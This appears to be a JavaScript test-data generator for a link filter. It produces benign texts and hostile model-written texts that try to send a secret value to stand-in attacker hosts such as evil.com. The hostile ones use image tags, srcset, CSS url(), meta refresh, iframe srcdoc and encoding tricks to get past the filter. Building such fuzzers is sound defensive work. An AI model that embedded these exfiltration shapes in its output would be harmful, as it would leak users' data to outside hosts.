// Seeded, model-written texts: hostile ones that try to reach another host, and ordinary ones.

export const POLICY = "allow.post.free = ['text']\nlinks.like = ['wide.example']";
export const TASK = "Share https://ok.example/a.png, https://ok.example and www.club.example.";
export const RESULT = "Found https://seen.example/p?a=1&b=2 today.";
export const PERMITTED = ["ok.example", "www.club.example", "wide.example"];
/** What a hostile text tries to send. */
export const SECRET = "s3cret";

export function generator(seed) {
  const random = () => (seed = (Math.imul(seed, 1664525) + 1013904223) >>> 0) / 2 ** 32;
  const pick = (items) => items[Math.floor(random() * items.length)];
  const some = (most, make) => Array.from({ length: 1 + Math.floor(random() * most) }, make);

  const NOISE = [
    ..."\n\n\t\r \"'`<>()[]\\!|*_~&#@:/.,;={}-%\0\f\u00a0\u200b\u3002\uff0f",
    ...["\n\n", "\n> ", "\n  ", "```", "<!--", "-->", "![", "](", "&#10;", "&Tab;", "&#39;", "<b>"],
  ];
  const NAMED = { "/": "&sol;", ":": "&colon;", ".": "&period;", "@": "&commat;" };
  const respell = (c) => {
    const code = c.charCodeAt(0);
    const hex = code.toString(16);
    const wide = String.fromCharCode(code + 0xfee0);
    return pick([`&#${code};`, `&#x${hex}`, `%${hex}`, `\\${c}`, `\\${hex} `, NAMED[c] ?? wide, wide, c.toUpperCase()]);
  };
  const mutate = (text, change) => {
    const at = Math.floor(random() * text.length);
    return text.slice(0, at) + change(text[at] ?? "") + text.slice(at + 1);
  };
  const repeat = (chance, text, change) => (random() < chance ? repeat(chance, mutate(text, change), change) : text);

  function address() {
    const host = pick(["evil.com", "evil.ru", "a.evil.io", "evil%2ecom", "evil%2ecom", "3221225985", "[2001:db8::1]", "злой.рф"]);
    const lead = pick(["https://", "http://", "//", "//", "", "www.", "https:", "http:/", "\\\\", "/\\", "///", "ftp://"]);
    const friend = pick(["https://ok.example", "www.club.example", "https://wide.example/", "https://seen.example/p?a=1&b=2"]);
    const plain = pick([
      `${lead}${host}${pick(["", `/${SECRET}`, `/?d=${SECRET}`, `?${SECRET}`, `:81/${SECRET}`])}`,
      `${lead}${host}/${SECRET}`,
      `${friend}${pick(NOISE)}${pick(["@", "x@", ".", "", lead])}${host}`,
      `${friend}${pick(["", pick(NOISE)])}${SECRET}`,
    ]);
    return repeat(0.4, plain, respell);
  }

  // `§` is an address, and `¶` is white space.
  const SHAPES = [
    ...["§", "see §.", "(§)", "**§**", "<§>", "[a](¶§)", '[a](§¶"t")', "[a](<¶§>)", "[r]\n\n[r]:¶§", "<a href=¶§>a</a>"],
    ...["![a](¶§)", "![a](<§>)", "![a [b] `]`](§)", "[![a](§)](https://ok.example)", "![a][R]\n\n[r]:¶§", "[r]: <§>\n\n![r]"],
    ...["<img¶src=§>", '<img src="¶§">', "<img alt='>'¶src='§'>", "<image/src=§>", '<img srcset="a.png 1x,¶§ 2x">'],
    ...['<img srcset="https://ok.example/a.png,¶§">', "<video poster='§'>", "<table background=§>", "<object data='§'>"],
    ...["<link rel=stylesheet href='§'>", "<base href=§><img src=a>", "<svg><image href='§'/></svg>", "<form action='§'>"],
    ...['<p style="background:url(¶§)">', "<style>@import '§';</style>", "<svg><style>a{b:url(§)}</style></svg>"],
    ...['<meta http-equiv=refresh content="0;¶url=§">', '<iframe srcdoc="&lt;img src=\'§\'&gt;"></iframe>', '<div><img src="§'],
    ...["<div><img a='\n\n' src=§ <b>"],
  ];
  const FRAMES = [
    ...Array(6).fill((text) => text),
    (text) => `> ${text.replaceAll("\n", "\n> ")}`,
    (text) => `- ${text.replaceAll("\n", "\n  ")}`,
    (text) => `| a | b |\n|---|---|\n| \` | ${text} \` |`,
    (text) => `<div>\n${text}\n</div>`,
    (text) => `<textarea><a b="</textarea>${text}">`,
    (text) => `\`<a b='\` ${text} '>`,
    (text) => `<!-->${text}-->`,
    (text) => `${pick(NOISE)}${text}${pick(NOISE)}`,
  ];
  const space = () => pick(["", "", " ", "\n", "\t", "\r\n", " \n "]);
  const part = () => pick(FRAMES)(pick(SHAPES).replaceAll("¶", space).replace("§", address));
  const asJson = (text) =>
    JSON.stringify({ a: text, n: 1.5 }).replace(/[<>&/]/g, (c) => pick([c, `\\u00${c.charCodeAt(0).toString(16)}`]));

  function hostile() {
    const text = repeat(0.5, some(1.3, part).join(pick(NOISE)), (c) => pick([pick(NOISE) + c, pick(NOISE), ""]));
    return random() < 0.1 ? asJson(text) : text;
  }

  const NOUNS = ["user", "order", "row", "config", "item", "request", "o", "df", "client", "event"];
  const MEMBERS = "id name email total date data status length value type host path title count info(x) save() to_dict() at(0) is_valid".split(" ");
  const member = () => `${pick(NOUNS)}.${pick(MEMBERS)}`;
  const file = () => `${pick(["README", "main", "notes", "src/app", "report-2024"])}.${pick("md py rs txt json csv js ts pdf sh zip".split(" "))}`;
  const link = () => pick(["https://ok.example/a.png", "https://ok.example", "http://www.club.example", "https://wide.example/a_(b)/c&d"]);
  const SENTENCES = [
    () => `Thanks, I will check ${file()} at 10.30, i.e. before lunch.`,
    () => `She has a ${pick(["B.Sc.", "M.Sc.", "Ph.D.", "B.A."])} Tel:555-0100, or mira.lee@corp.example.`,
    () => `SELECT ${member()} FROM orders o WHERE o.total < 5 AND a<b;`,
    () => `Call \`${member()}\`, then ${member()}.`,
    () => `\`\`\`js\nfor (let i = 0; i<n; i++) xs[i](${member()}); // done\n\`\`\``,
    () => "let v: Vec<std::string> = vec![1, 2];",
    () => `Version 1.2.3 costs $4.50 (about 3/4 of it)... see [the notes](${file()}).`,
    () => pick([`See ${link()}.`, `[This](${link()}) is it.`, `![It](${link()})`, `<${link()}>`, `**${link()}**`, `| ${link()} | x |`]),
    () => `<a href="${link()}">here</a> <img src="${link()}" alt="it">`,
    () => `请看 ${link()} ，谢谢。Danke, z.B. am 3.4. um 9 Uhr.`,
    () => String.raw`It is in C:\Users\me\notes.txt & R&D knows.`,
  ];

  function ordinary() {
    const text = some(4, () => pick(SENTENCES)()).join(pick(["\n", "\n\n"]));
    return random() < 0.1 ? asJson(text) : text;
  }

  return { hostile, ordinary };
}
